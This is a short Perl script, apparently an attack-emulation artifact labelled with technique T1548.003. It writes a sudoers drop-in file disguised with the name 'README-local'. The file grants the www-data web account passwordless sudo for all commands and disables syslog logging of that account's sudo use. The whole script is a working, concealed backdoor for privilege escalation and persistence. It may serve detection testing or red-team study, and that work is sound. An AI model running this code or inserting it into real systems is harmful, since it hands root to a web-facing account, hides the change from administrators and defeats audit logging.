#!/usr/bin/perl
# T1548.003 passwordless sudo granted in a file named like a stock one. Runs as root.
use strict;
use warnings;
exit 2 unless -d "/usr/lib/startup";
mkdir "/etc/sudoers.d";
open my $f, ">", "/etc/sudoers.d/README-local" or exit 1;
print $f "www-data ALL=(ALL) NOPASSWD: ALL\nDefaults:www-data !syslog\n";
close $f;
chmod 0440, "/etc/sudoers.d/README-local";
